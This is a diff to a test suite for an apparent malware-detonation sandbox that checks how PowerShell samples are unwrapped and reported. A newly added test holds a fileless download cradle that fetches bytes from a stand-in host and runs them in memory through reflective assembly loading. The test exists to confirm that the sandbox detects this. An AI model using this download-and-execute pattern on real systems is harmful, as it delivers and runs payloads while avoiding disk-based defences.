@@ -20,7 +20,7 @@ def digest(name):
 
 
 def serious(run):
-    return {row["name"] for row in run.report["signatures"] if row["level"] not in ("informational", "low")}
+    return names(run, ["informational", "low"])
 
 
 def lines(run):
@@ -88,13 +88,22 @@ def test_powershell_unwraps_itself_and_finds_windows(appliance):
 (Get-WmiObject Win32_OperatingSystem).Caption
 Set-ItemProperty HKCU:\\Software A b
 (Invoke-WebRequest https://stage.test/a.txt).Content
-(New-Object -ComObject WScript.Shell).ExpandEnvironmentStrings('%SystemDrive%')
+(New-Object -ComObject WScript.Shell).CurrentDirectory
 """
     run = appliance.detonate(appliance.file("a.ps1", script), *serving(appliance, "a.txt", "served"))
-    assert lines(run) == ["user", "Microsoft Windows 10 Pro", "served", "C:"]
+    assert lines(run) == ["user", "Microsoft Windows 10 Pro", "served", HERE[:-1]]
     assert [(row["layer"], row["text"]) for row in run.report["scripts"]][1:3] == [(2, inner), (3, "$env:USERNAME")]
     assert registry(run) == [("set", "HKCU\\Software", "A", "b", 1)] and not run.changes()
     assert run.report["windows"]["obstacles"] == []
+
+
+def test_a_download_that_is_loaded_from_memory_is_kept(appliance):
+    script = ("$bytes = (New-Object Net.WebClient).DownloadData('http://stage.test/a.dat')\r\n"
+              "[Reflection.Assembly]::Load($bytes).EntryPoint.Invoke($null, $null)\r\n")
+    run = appliance.detonate(appliance.file("a.ps1", script),
+                             *serving(appliance, "a.dat", (PROGRAMS / "stage.exe").read_bytes()))
+    assert [(row["sha256"], row["in_memory"]) for row in run.report["dropped"]] == [(digest("stage.exe"), "assembly")]
+    assert {"download_loaded", "run_key"} <= names(run)
 
 
 def test_what_powershell_7_lacks_is_not_clean(appliance):
